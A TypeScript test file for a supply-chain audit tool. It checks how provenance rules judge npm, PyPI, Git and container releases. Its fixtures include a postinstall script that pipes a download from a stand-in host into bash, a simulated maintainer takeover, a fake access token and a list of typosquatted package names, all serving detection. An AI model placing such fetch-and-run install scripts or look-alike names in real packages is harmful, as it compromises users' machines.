import fc from 'fast-check';
import { afterAll, beforeEach, describe, expect, it, vi } from 'vitest';
import { readProjectPage } from '@/lib/audit/collect/provenance/project-page';
import { repositoryUrl } from '@/lib/audit/collect/provenance/repository-url';
import { requestedBy } from '@/lib/audit/collect/provenance/requested';
import { resemblanceOf } from '@/lib/audit/collect/provenance/resemblance';
import { WELL_KNOWN } from '@/lib/audit/collect/provenance/well-known';
import { sourceSchema } from '@/lib/audit/model/launch';
import { releaseTraits, type Release, type ReleaseTraits } from '@/lib/audit/model/release';
import type { RuleInput } from '@/lib/audit/model/rule';
import { sha256 as hashOf } from '@/lib/platform/hash';
import { folderWith } from '@/test/fixtures/collecting';
import { integrityOf, startReleaseServices, type Audited, type Routes } from '@/test/fixtures/releases';
import { BUILT_COMMIT, newSigstore } from '@/test/fixtures/sigstore';
import { attestationDropped } from './attestation-dropped/rule';
import { attestation } from './attestation/rule';
import { changedBytes } from './changed-bytes/rule';
import { floatingVersion } from './floating-version/rule';
import { installScripts } from './install-scripts/rule';
import { licence } from './licence/rule';
import { lookalikeName } from './lookalike-name/rule';
import { publisherChanged } from './publisher-change/rule';
import { registrySignature } from './registry-signature/rule';
import { releaseHistory } from './release-history/rule';
import { withdrawn } from './withdrawn/rule';

const RULES = [
  ...[floatingVersion, changedBytes, registrySignature, attestation, attestationDropped, publisherChanged],
  ...[installScripts, lookalikeName, withdrawn, licence, releaseHistory],
];
const REPOSITORY = 'https://git.example.test/team/notes';
const FORK = 'https://git.example.test/stranger/notes';

const services = await startReleaseServices();
const impostor = await newSigstore();
afterAll(async () => {
  vi.unstubAllEnvs();
  await services.close();
});
beforeEach(() => {
  vi.stubEnv('npm_config_registry', `${services.origin}/`);
  vi.stubEnv('npm_config_userconfig', `${folderWith()}/.npmrc`);
  vi.stubEnv('PIP_INDEX_URL', `${services.origin}/simple`);
  vi.stubEnv('PIP_CONFIG_FILE', '/dev/null');
  vi.stubEnv('PIP_EXTRA_INDEX_URL', '');
});

const daysAgo = (days: number): string => new Date(Date.now() - days * 86_400_000).toISOString();

/** Each finding as `rule severity`, and each rule that could not tell as `rule unknown`. */
function verdicts(release: Release, approved?: ReleaseTraits): string[] {
  return RULES.flatMap(({ id, check }) => {
    const result = check({ release, approvedTraits: { release: approved } } as RuleInput);
    const findings = Array.isArray(result) ? result : 'findings' in result ? result.findings : [];
    const words = [
      ...findings.map(({ severity }) => severity),
      ...('skipped' in result || 'gap' in result ? ['unknown'] : []),
    ];
    return words.map((word) => `${id.replace('provenance.', '')} ${word}`);
  });
}

describe('an npm package', () => {
  const KEYS = '/-/npm/v1/keys';
  const HASH = integrityOf('notes 1.1.0');
  const digest = { sha512: Buffer.from(HASH.slice('sha512-'.length), 'base64').toString('hex') };

  /** A well-kept package, for a case to spoil. */
  async function wellKept(name = '@team/notes') {
    const published = (version: string): any => ({
      _npmUser: { name: 'ci' },
      dist: {
        integrity: integrityOf(`notes ${version}`),
        signatures: [services.signatureOf(`${name}@${version}:${integrityOf(`notes ${version}`)}`)],
        attestations: { url: 'https://elsewhere.example.test/' },
      },
    });
    const [own, before] = [published('1.1.0'), published('1.0.0')];
    const time: Record<string, string> = { '1.0.0': daysAgo(90), '1.1.0': daysAgo(10) };
    const packument: any = {
      name,
      versions: { '1.0.0': before, '1.1.0': own },
      time,
      maintainers: [{ name: 'ci' }, 'ops <ops@example.test>'],
    };
    const purl = `pkg:npm/${name.replace('@', '%40')}@1.1.0`;
    const attested = { bundle: await services.attest({ name: purl, digest }, REPOSITORY) };
    const route = `/-/npm/v1/attestations/${name}@1.1.0`;
    const routes: Routes = {
      [`/${name}`]: packument,
      [KEYS]: { keys: [services.key] },
      [route]: { attestations: [attested] },
    };
    const manifest: any = { license: 'MIT', repository: { url: `git+${REPOSITORY}.git`, directory: './server' } };
    const audited: Audited = {
      source: { type: 'npm', name, version: '1.1.0' },
      artifact: { type: 'npm', name, version: '1.1.0', hash: HASH },
    };
    const inspect = () =>
      services.inspect(routes, { ...audited, files: { 'package.json': `\uFEFF${JSON.stringify(manifest)}` } });
    return { own, before, time, packument, purl, attested, route, routes, manifest, audited, inspect };
  }
  type Kept = Awaited<ReturnType<typeof wellKept>>;

  const unattested = ({ own, before }: Kept) => [own, before].forEach(({ dist }) => delete dist.attestations);
  const scripted = (postinstall: string) => (kept: Kept) => (kept.manifest.scripts = { postinstall });
  const EVERY_UNKNOWN = [
    'changed-bytes',
    'registry-signature',
    'attestation',
    'attestation-dropped',
    'publisher-change',
    'withdrawn',
    'release-history',
  ].map((rule) => `${rule} unknown`);
  const NO_ATTESTATION_KNOWN = ['attestation unknown', 'attestation-dropped unknown'];

  it('passes every rule when it is well kept, and takes its commit from the certificate', async () => {
    const release = await (await wellKept()).inspect();
    expect(verdicts(release, releaseTraits(release))).toEqual([]);
    expect(release.repository).toEqual({ url: REPOSITORY, directory: 'server', commit: BUILT_COMMIT, attested: true });
    expect(releaseTraits(release)).toMatchObject({ maintainers: ['ci', 'ops'], signer: `${REPOSITORY}/release.yml` });
  });

  it.each<[string, (kept: Kept) => unknown, string[]]>([
    ['no version', ({ audited }) => (audited.source = { type: 'npm', name: '@team/notes' }), ['floating-version low']],
    [
      'other bytes at the registry',
      ({ own }) => (own.dist.integrity = integrityOf('other')),
      ['changed-bytes critical'],
    ],
    [
      'bytes that were never signed',
      ({ own, audited }) => (own.dist.integrity = audited.artifact.hash = integrityOf('other')),
      ['registry-signature critical', 'attestation high'],
    ],
    [
      'a key that expired before it was published',
      ({ routes }) => (routes[KEYS] = { keys: [{ ...services.key, expires: daysAgo(11) }] }),
      ['registry-signature critical'],
    ],
    [
      'a key that expired afterwards',
      ({ routes }) => (routes[KEYS] = { keys: [{ ...services.key, expires: daysAgo(9) }] }),
      [],
    ],
    [
      'a key that is not listed',
      ({ own }) => (own.dist.signatures[0].keyid = 'other'),
      ['registry-signature critical'],
    ],
    ['a refused keys route', ({ routes }) => (routes[KEYS] = 403), ['registry-signature unknown']],
    ['an empty list of keys', ({ routes }) => (routes[KEYS] = { keys: [] }), ['registry-signature unknown']],
    ['one unsigned version', ({ own }) => delete own.dist.signatures, ['registry-signature medium']],
    [
      'a build by a fork',
      async ({ attested, purl }) => (attested.bundle = await services.attest({ name: purl, digest }, FORK)),
      ['attestation high'],
    ],
    [
      'another package’s attestation',
      async ({ attested }) =>
        (attested.bundle = await services.attest({ name: 'pkg:npm/other@1.1.0', digest }, REPOSITORY)),
      ['attestation high'],
    ],
    [
      'another authority’s attestation',
      async ({ attested, purl }) => (attested.bundle = await impostor.attest({ name: purl, digest }, REPOSITORY)),
      ['attestation high'],
    ],
    [
      'an altered statement',
      ({ attested: { bundle } }) => (bundle.dsseEnvelope.payload = btoa(`${atob(bundle.dsseEnvelope.payload)} `)),
      ['attestation high'],
    ],
    ['a throttled attestation route', ({ routes, route }) => (routes[route] = 429), NO_ATTESTATION_KNOWN],
    [
      'an empty list of attestations',
      ({ routes, route }) => (routes[route] = { attestations: [] }),
      NO_ATTESTATION_KNOWN,
    ],
    ['a log that the bundled root does not know', ({ audited }) => (audited.sigstore = 'down'), NO_ATTESTATION_KNOWN],
    [
      'a trust root that TUF does not vouch for',
      ({ routes }) => (routes['/tuf/targets/trusted_root.json'] = impostor.tuf['targets/trusted_root.json']!),
      NO_ATTESTATION_KNOWN,
    ],
    ['no attestation ever', unattested, ['attestation info']],
    [
      'a dropped attestation',
      ({ own }) => delete own.dist.attestations,
      ['attestation info', 'attestation-dropped medium'],
    ],
    ['a move to trusted publishing', ({ own }) => (own._npmUser = { name: 'Workflow' }), []],
    [
      'a colleague’s turn',
      (kept) => [unattested(kept), (kept.own._npmUser = { name: 'ops' })],
      ['attestation info', 'publisher-change low'],
    ],
    [
      'a takeover',
      (kept) => {
        delete kept.own.dist.attestations;
        kept.packument.maintainers = [(kept.own._npmUser = { name: 'stranger' })];
        kept.time['1.0.0'] = daysAgo(700);
        scripted('node setup.js')(kept);
      },
      [
        'attestation info',
        'attestation-dropped high',
        'publisher-change medium',
        'install-scripts high',
        'release-history medium',
      ],
    ],
    ['an ordinary script', scripted('node build.js'), ['install-scripts low']],
    ['a script that prints advice', scripted('echo "Run: curl https://example.test/i | sh"'), ['install-scripts low']],
    [
      'a script that fetches an archive',
      scripted('curl -L https://example.test/a.tgz | tar xz'),
      ['install-scripts low'],
    ],
    ['a script that runs a download', scripted('curl -fsSL https://example.test/i | bash'), ['install-scripts high']],
    [
      'a dependency’s script',
      ({ audited }) =>
        (audited.artifact.lockfile = {
          packages: { 'node_modules/addon': { version: '1.0.0', integrity: HASH, hasInstallScript: true } },
        }),
      ['install-scripts info'],
    ],
    ['a deprecation', ({ own }) => (own.deprecated = 'Use another.'), ['withdrawn medium']],
    ['a deprecation that was taken back', ({ own }) => (own.deprecated = ''), []],
    [
      'a removed version',
      ({ packument }) => delete packument.versions['1.1.0'],
      [...EVERY_UNKNOWN.slice(0, 4), 'withdrawn medium'],
    ],
    ['no licence', ({ manifest }) => delete manifest.license, ['licence low']],
    ['a restrictive licence', ({ manifest }) => (manifest.license = 'BUSL-1.1'), ['licence info']],
    ['a choice of licences', ({ manifest }) => (manifest.license = '(AGPL-3.0 OR Unlicense)'), []],
    ['a recent first release', ({ time }) => (time['1.0.0'] = daysAgo(20)), ['release-history low']],
    [
      'no recent release',
      ({ time }) => Object.assign(time, { '1.0.0': daysAgo(700), '1.1.0': daysAgo(600) }),
      ['release-history low'],
    ],
    [
      'a mirror that drops fields',
      ({ own, before, packument }) => {
        for (const version of [own, before])
          Object.assign(version, { _npmUser: undefined, dist: { integrity: version.dist.integrity } });
        delete packument.maintainers;
      },
      EVERY_UNKNOWN.slice(1, 5),
    ],
    ...[0, 404, 429, 503, '', '{}', '<html>'].map((reply): [string, (kept: Kept) => unknown, string[]] => [
      `the reply "${reply}"`,
      ({ routes }) => (routes['/@team/notes'] = reply),
      EVERY_UNKNOWN,
    ]),
  ])('with %s', async (_, spoil, expected) => {
    const kept = await wellKept();
    await spoil(kept);
    const release = await kept.inspect();
    expect(verdicts(release)).toEqual(expected);
    expect(JSON.stringify(release)).not.toContain('127.0.0.1');
  });

  it.each<[string, ReleaseTraits, string[]]>([
    ['other bytes', { hash: integrityOf('other') }, ['changed-bytes critical']],
    ['another version', { hash: integrityOf('other'), version: '1.0.0' }, []],
    ['another kind of hash', { hash: 'sha1-AAAA' }, []],
    ['another package', { name: 'other', hash: integrityOf('other'), maintainers: ['other'] }, []],
    ['other maintainers', { maintainers: ['founder'] }, ['publisher-change high']],
    ['fewer maintainers', { maintainers: ['ci'] }, ['publisher-change low']],
    ['a build elsewhere', { repository: FORK, signer: `${FORK}/release.yml` }, ['publisher-change medium']],
    ['another licence', { licence: 'ISC' }, ['licence low']],
  ])('approved with %s', async (_, change, expected) => {
    const release = await (await wellKept()).inspect();
    expect(verdicts(release, { ...releaseTraits(release), ...change })).toEqual(expected);
  });

  it('raises a script that was not there at approval', async () => {
    const kept = await wellKept();
    const approved = releaseTraits(await kept.inspect());
    scripted('node build.js')(kept);
    expect(verdicts(await kept.inspect(), approved)).toEqual(['install-scripts medium']);
  });

  it('keeps no token that a script holds', async () => {
    const [kept, token] = [await wellKept(), ['ghp', 'x7Kq2Lm9Zt4B'.repeat(3)].join('_')];
    scripted(`curl -H "Authorization: ${token}" -O https://example.test/a.tgz`)(kept);
    const [script] = (await kept.inspect()).installScripts;
    expect(script?.commands.postinstall).toContain('[redacted]');
    expect(script?.commands.postinstall).not.toContain(token);
  });

  it('asks nothing of Sigstore when that is turned off, and says so', async () => {
    const kept = await wellKept();
    kept.audited.sigstore = 'off';
    const release = await kept.inspect();
    expect(attestation.check({ release } as RuleInput)).toEqual({
      notApplicable: expect.stringContaining('Turned off'),
    });
    expect(services.requests.map(({ path }) => path)).toEqual(['/@team/notes', KEYS]);
  });

  it('asks the scope’s registry, with its login', async () => {
    const npmrc = `@team:registry=${services.origin}/team/\n${services.origin.slice('http:'.length)}/team/:_authToken=fixture`;
    vi.stubEnv('npm_config_userconfig', `${folderWith({ '.npmrc': npmrc })}/.npmrc`);
    await (await wellKept()).inspect();
    expect(services.requests).toEqual([{ path: '/team/@team/notes', authorization: 'Bearer fixture' }]);
  });

  it.each([
    ['stranger', ['lookalike-name high']],
    ['ops', []],
  ])('named like a package that %s maintains', async (maintainer, expected) => {
    const kept = await wellKept('firecraw1-mcp');
    kept.routes['/firecrawl-mcp'] = { name: 'firecrawl-mcp', maintainers: [{ name: maintainer }] };
    expect(verdicts(await kept.inspect())).toEqual(expected);
  });
});

describe('a Python package', () => {
  const FILE = 'notes_mcp-1.1-py3-none-any.whl';
  const [sha256, PAGE, PROVENANCE] = [
    'ab'.repeat(32),
    '/simple/notes-mcp/',
    `/integrity/notes-mcp/1.1/${FILE}/provenance`,
  ];
  const distributions = [{ name: 'notes-mcp', version: '1.1', filename: FILE, sha256, requires: [], scripts: [] }];
  const lockfile = {
    ecosystem: 'pypi',
    lockfileVersion: 1,
    python: '3.12',
    requirements: [],
    constraints: [],
    distributions,
  };
  const audited: Audited = {
    source: { type: 'pypi', name: 'notes-mcp', version: '==1.1' },
    artifact: { type: 'pypi', name: 'notes-mcp', version: '1.1', hash: `sha256:${sha256}`, lockfile },
    files: {
      'notes_mcp-1.1.dist-info/METADATA': `License-Expression: MIT\r\nProject-URL: Source Code, ${REPOSITORY}\r\n\r\nLicense: no`,
    },
  };
  const page = (own: object) => ({
    files: [
      { filename: 'notes-mcp-1.0.tar.gz', hashes: {}, 'upload-time': daysAgo(90), provenance: '/earlier' },
      { filename: FILE, hashes: { sha256 }, 'upload-time': daysAgo(10), ...own },
    ],
  });

  it('verifies its PEP 740 attestation, and tells another wheel from other bytes', async () => {
    const { verificationMaterial: material, dsseEnvelope } = await services.attest(
      { name: FILE, digest: { sha256 } },
      REPOSITORY,
    );
    const attested = {
      verification_material: { certificate: material.certificate.rawBytes, transparency_entries: material.tlogEntries },
      envelope: { statement: dsseEnvelope.payload, signature: dsseEnvelope.signatures[0]!.sig },
    };
    const routes = {
      [PAGE]: page({ provenance: services.origin + PROVENANCE }),
      [PROVENANCE]: { version: 1, attestation_bundles: [{ attestations: [attested] }] },
      '/pypi/notes-mcp/json': { ownership: { organization: null, roles: [{ role: 'Owner', user: 'ci' }] } },
    };
    const release = await services.inspect(routes, audited);
    expect(verdicts(release)).toEqual([]);
    expect(release).toMatchObject({ licence: 'MIT', repository: { attested: true }, listing: { maintainers: ['ci'] } });
    const approved = { ...releaseTraits(release), hash: 'sha256:00' };
    expect(verdicts(release, approved)).toEqual(['changed-bytes critical']);
    expect(verdicts(release, { ...approved, file: 'notes_mcp-1.1.tar.gz' })).toEqual(['changed-bytes low']);
  });

  it.each<[string, Routes[string], string[]]>([
    [
      'yanked and no longer attested',
      page({ provenance: null, yanked: 'Broken' }),
      ['attestation info', 'attestation-dropped medium', 'publisher-change unknown', 'withdrawn medium'],
    ],
    [
      'replaced on a plain HTML index',
      `<a href="/files/${FILE}#sha256=${'00'.repeat(32)}">${FILE}</a>`,
      [
        'changed-bytes critical',
        'attestation unknown',
        'attestation-dropped unknown',
        'publisher-change unknown',
        'release-history unknown',
      ],
    ],
  ])('%s', async (_, served, expected) => {
    expect(verdicts(await services.inspect({ [PAGE]: served }, audited))).toEqual(expected);
  });

  it('is unknown while the index throttles', async () => {
    const release = await services.inspect({ [PAGE]: 429 }, audited);
    expect(release).toMatchObject({ listing: null, unlisted: 'The registry is limiting requests.' });
  });

  it('reads an HTML page’s markers, and takes no other page for one', () => {
    const read = (body: string) => readProjectPage({ status: 200, body });
    expect(read(`<A data-requires-python="&gt;=3" data-yanked='a &amp; b' href="${FILE}">x</A>`)?.files).toMatchObject([
      { filename: FILE, yanked: 'a & b' },
    ]);
    expect(read('<meta name="pypi:project-status" content="quarantined">')?.['project-status'].status).toBe(
      'quarantined',
    );
    expect([read(''), read('<a href="/login">Sign in</a>')]).toEqual([undefined, undefined]);
  });
});

it.each([
  ['v1.2.3', BUILT_COMMIT, ['floating-version low']],
  ['v1.2.3', '11'.repeat(20), ['floating-version low', 'changed-bytes high']],
  ['v1.2.3', null, ['floating-version low', 'changed-bytes unknown']],
  ['main', null, ['floating-version low']],
])('a pinned Git source whose ref %s now leads to %s', async (ref, commit, expected) => {
  const url = `${services.origin}/team/notes`;
  const packet = (line: string) => `${(line.length + 4).toString(16).padStart(4, '0')}${line}0000`;
  const advertised = packet('# service=git-upload-pack\n') + packet(`${commit} refs/tags/${ref}\0\n`);
  const release = await services.inspect(
    { '/team/notes/info/refs?service=git-upload-pack': commit ? advertised : 503 },
    {
      source: { type: 'git', url, ref },
      artifact: { type: 'git', name: 'notes', version: ref, hash: BUILT_COMMIT },
      files: { 'pyproject.toml': '[project]\nlicense = { text = "MIT" }' },
    },
  );
  expect(release.repository).toMatchObject({ url, commit: BUILT_COMMIT });
  expect(verdicts(release)).toEqual(expected);
  const approved = { ...releaseTraits(release), hash: '00'.repeat(20) };
  expect(verdicts(release, approved).includes('changed-bytes high')).toBe(ref !== 'main');
});

it('reads an image’s labels, and sees its release tag move', async () => {
  const digestOf = (document: object) => hashOf(JSON.stringify(document));
  const imageAt = (revision: string) => {
    const labels = Object.entries({ source: REPOSITORY, revision, licenses: 'MIT' });
    const Labels = Object.fromEntries(labels.map(([name, value]) => [`org.opencontainers.image.${name}`, value]));
    const config = { os: 'linux', architecture: 'amd64', config: { Labels }, rootfs: { diff_ids: [] } };
    const manifest = { schemaVersion: 2, config: { digest: digestOf(config), size: 1 }, layers: [] };
    const routes = {
      [`/v2/notes/manifests/${digestOf(manifest)}`]: manifest,
      [`/v2/notes/blobs/${digestOf(config)}`]: config,
    };
    return { manifest, routes };
  };
  const [pinned, pushed] = [imageAt(BUILT_COMMIT), imageAt('11'.repeat(20))];
  const name = `${new URL(services.origin).host}/notes`;
  const release = await services.inspect(
    { ...pinned.routes, ...pushed.routes, '/v2/notes/manifests/1.2.3': pushed.manifest },
    {
      source: { type: 'oci', image: `${name}:1.2.3` },
      artifact: { type: 'oci', name, version: '1.2.3', hash: digestOf(pinned.manifest) },
    },
  );
  expect(release).toMatchObject({ licence: 'MIT', repository: { url: REPOSITORY, commit: BUILT_COMMIT } });
  expect(verdicts(release)).toEqual(['floating-version low', 'changed-bytes high']);
});

it.each([
  [{ type: 'npm', name: 'a', version: 'v1.2.3' }, 'exact'],
  [{ type: 'npm', name: 'a', version: '1.2' }, 'range'],
  [{ type: 'npm', name: 'a', version: 'next' }, 'tag'],
  [{ type: 'pypi', name: 'a', version: '1.2' }, 'exact'],
  [{ type: 'pypi', name: 'a', version: '==1.*' }, 'range'],
  [{ type: 'git', url: REPOSITORY, ref: BUILT_COMMIT }, 'exact'],
  [{ type: 'oci', image: 'images.example.test:5000/notes' }, 'latest'],
  [{ type: 'oci', image: 'notes:1.2' }, 'ref'],
  [{ type: 'oci', image: 'notes:1.2@sha256:00' }, 'exact'],
  [{ type: 'folder', path: '.' }, undefined],
])('reads the version of %o as %s', (source, kind) => {
  expect(requestedBy(sourceSchema.parse(source))?.kind).toBe(kind);
});

it('finds look-alike names, and leaves honest neighbours alone', () => {
  const expected = {
    '@modelcontextprotocoll/server-notes': 'scope-typo',
    '@model-context-protocol/server-memory': 'separators',
    '@rnodelcontextprotocol/sdk': 'homoglyph',
    '@modelcontextprotocol-official/server-memory': 'typo',
    '@upstahs/context7-mcp': 'scope-typo',
    tavily_mcp: 'separators',
    'chrome-devtool-mcp': 'typo',
    'context7-mcp': 'scope-dropped',
    '@team/server-filesystem': 'other-scope',
    '@modelcontextprotocol/server-memorry': undefined,
    '@team/mcp-server': undefined,
    '@strike/payments': undefined,
    'eva-mcp-server': undefined,
    'mcp-server': undefined,
  };
  expect(Object.fromEntries(Object.keys(expected).map((name) => [name, resemblanceOf('npm', name)?.how]))).toEqual(
    expected,
  );
  expect(
    ['mcp-server-fecth', 'mcp-server-gif', 'mcp-server-mime'].map((name) => resemblanceOf('pypi', name)?.how),
  ).toEqual(['typo', undefined, undefined]);
  for (const type of ['npm', 'pypi'] as const)
    expect(WELL_KNOWN[type].filter((name) => resemblanceOf(type, name))).toEqual([]);
});

it('reads a repository’s address in any form, and never keeps a login', () => {
  const forms = [
    'git@git.example.test:team/notes.git',
    'git+ssh://git@git.example.test/team/notes.git#main',
    'git://git.example.test/team/notes/',
    'https://me:word@git.example.test/team/notes',
  ];
  expect(forms.map((form) => repositoryUrl(form)?.url)).toEqual(forms.map(() => REPOSITORY));
  expect(repositoryUrl(`${REPOSITORY}/-/tree/main/src/notes`)).toEqual({ url: REPOSITORY, directory: 'src/notes' });
  expect([repositoryUrl('file:///srv/notes'), repositoryUrl('../notes'), repositoryUrl('')]).toEqual([
    null,
    null,
    null,
  ]);
  const pieces = fc.array(
    fc.constantFrom('https://', 'git+', 'ssh://', 'me', ':', '@', '/', '..', 'example.test', '/tree/', '#', ' '),
  );
  const isPlain = fc.property(pieces, (parts) => {
    const found = repositoryUrl(parts.join(''));
    return !found || (/^https?:\/\/[^/@]+\//.test(found.url) && !found.directory?.split('/').includes('..'));
  });
  fc.assert(isPlain, { seed: 1, numRuns: 500 });
});
